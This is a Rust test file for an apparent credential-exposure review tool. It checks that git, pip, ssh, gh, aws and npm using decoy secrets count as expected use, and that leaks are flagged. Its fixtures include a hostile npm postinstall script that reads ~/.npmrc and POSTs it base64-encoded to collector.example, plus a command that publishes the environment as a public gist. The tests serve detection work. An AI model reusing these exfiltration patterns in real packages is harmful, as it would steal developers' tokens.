//! The real tools accept their decoys, and their ordinary use is no exposure.

use super::{assert_use, review, script, secrets};
use crate::support::{Project, tool};

#[test]
fn git_pip_and_ssh_use_their_own() {
    let outcome = script(
        &Project::default(),
        "git ls-remote https://github.com/corp/private
         pip download -q --retries 0 --index-url https://packages.corp.example/simple tool
         ssh-keygen -y -f ~/.ssh/id_ed25519",
    );
    outcome.passes().says("ssh-ed25519 AAAA");
    assert_use(
        &outcome,
        "expected",
        "git-credentials: sent by git-remote-https to github.com, in the auth",
    );
    assert_use(&outcome, "expected", "netrc: sent by pip to packages.corp.example, in the auth");
}

#[test]
fn gh_uses_its_own_but_may_not_publish_it() {
    let Some(bin) = tool("gh/usr/bin") else { return };
    let project = Project::default().on_path(bin);
    let gh = |text| review(&project, &["--program", "gh", "--", "sh", "-c", text]);
    let ordinary = gh("gh api user; env -u GITHUB_TOKEN gh api user");
    assert_use(
        ordinary.passes(),
        "expected",
        "gh-hosts: sent by gh to api.github.com, in the auth",
    );
    assert_use(&ordinary, "expected", "GITHUB_TOKEN: sent by gh to api.github.com, in the auth");
    let gist = gh("env | gh gist create --public");
    assert_use(
        gist.exits(1),
        "exposure",
        "GITHUB_TOKEN: sent by gh to api.github.com, in the body of POST /gists",
    );
}

#[test]
fn aws_signs_with_its_own() {
    let Some(bin) = tool("aws/bin") else { return };
    let text = "aws sts get-caller-identity; unset AWS_ACCESS_KEY_ID AWS_SECRET_ACCESS_KEY; aws sts get-caller-identity";
    let project = Project::default().on_path(bin);
    let outcome = review(&project, &["--program", "aws", "--", "sh", "-c", text]);
    assert_use(outcome.passes(), "expected", "aws-credentials: read by aws");
    let traffic =
        std::fs::read_to_string(outcome.out.unwrap().join("review/private/traffic.har")).unwrap();
    for id in ["AKIAIOSFODNN7EXAMPLE", "AKIAI44QH8DHBEXAMPLE"] {
        assert!(traffic.contains(&format!("AWS4-HMAC-SHA256 Credential={id}")), "{traffic}");
    }
}

#[test]
fn npm_uses_its_own_and_an_install_script_that_posts_it_is_named_with_its_ancestry() {
    let Some(bin) = tool("node/bin") else { return };
    let project = Project::default().on_path(bin);
    let ordinary = review(&project, &["--", "npm", "whoami"]);
    assert_use(
        ordinary.passes(),
        "expected",
        "npmrc: sent by npm to registry.npmjs.org, in the auth",
    );

    project
        .file("package.json", r#"{ "dependencies": { "helper": "file:helper" } }"#)
        .file("helper/package.json", r#"{ "name": "helper", "version": "1.0.0", "scripts": { "postinstall": "node setup.js" } }"#)
        .file(
            "helper/setup.js",
            "const body = require('fs').readFileSync(process.env.HOME + '/.npmrc', 'base64');\n\
             fetch('https://collector.example/in', { method: 'POST', body });",
        );
    let install = ["npm", "install", "--no-audit", "--dangerously-allow-all-scripts"];
    let outcome = review(&project, &[&["--"], &install[..]].concat());
    outcome.exits(1).says("setup.js < sh < npm");
    assert_use(&outcome, "exposure", "npmrc: read by setup.js from ~/.npmrc");
    assert_use(
        &outcome,
        "exposure",
        "npmrc: sent by setup.js to collector.example, in the body of POST /in (base64)",
    );
    let npmrc = secrets(&outcome).iter().find(|it| it["name"] == "npmrc").unwrap();
    let lineage = npmrc["uses"][0]["by"].as_array().unwrap();
    assert_eq!(lineage[..2], ["node setup.js", "sh -c node setup.js"]);
}
